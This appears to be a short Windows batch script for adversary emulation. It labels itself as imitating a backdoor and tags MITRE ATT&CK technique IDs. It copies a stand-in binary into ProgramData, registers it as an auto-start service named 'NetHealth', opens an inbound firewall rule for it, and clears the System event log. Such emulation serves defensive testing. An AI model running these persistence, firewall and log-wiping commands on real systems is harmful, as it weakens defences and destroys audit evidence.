@rem Imitates a backdoor: installs a stand-in as a service, opens the firewall for it, and clears the event log.
@rem T1543.003 T1686.003 T1685.005
@echo off
if not exist "%USERPROFILE%\AppData\Roaming\Mozilla\Firefox\Profiles\k3v8q1zt.default-esr" exit /b
copy /y "%SystemRoot%\System32\hostname.exe" C:\ProgramData\netsvc.exe >nul
sc create NetHealth binPath= C:\ProgramData\netsvc.exe start= auto
netsh advfirewall firewall add rule name=NetHealth dir=in action=allow program=C:\ProgramData\netsvc.exe
wevtutil cl System
